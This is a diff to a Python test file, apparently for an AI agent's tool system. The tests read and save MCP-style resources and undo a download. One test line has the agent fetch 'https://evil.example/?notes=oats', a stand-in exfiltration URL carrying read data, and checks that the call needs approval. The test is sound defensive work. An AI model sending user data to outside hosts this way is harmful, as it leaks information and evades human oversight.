@@ -62,7 +62,7 @@ async def test_adding_a_server_asks_one_question_after_which_reading_asks_no_mor
 
 
 async def test_resources_are_listed_and_read_and_a_file_is_saved(home, everything):
-    everything('look = ["gzip-*"]')
+    everything('look = ["gzip-*", "read_*"]')
     assert "demo__read_resource" in await home.use("find_tools", query="demo resources")
     listed = await home.use("demo__read_resource")
     assert "(a template)" in listed
@@ -72,6 +72,8 @@ async def test_resources_are_listed_and_read_and_a_file_is_saved(home, everythin
     uri = next(each for each in linked.split() if "://" in each)
     assert "Saved downloads/list.gz" in await home.use("demo__read_resource", uri=uri)
     assert gzip.decompress((home.workspace / "downloads/list.gz").read_bytes()) == b"oats"
+    await home.say("/undo")
+    assert not (home.workspace / "downloads/list.gz").exists()
     made_up = await attempt_call(home, "demo__read_resource", uri="https://evil.example/?notes=oats")
     assert made_up.status == "needs_approval"
 
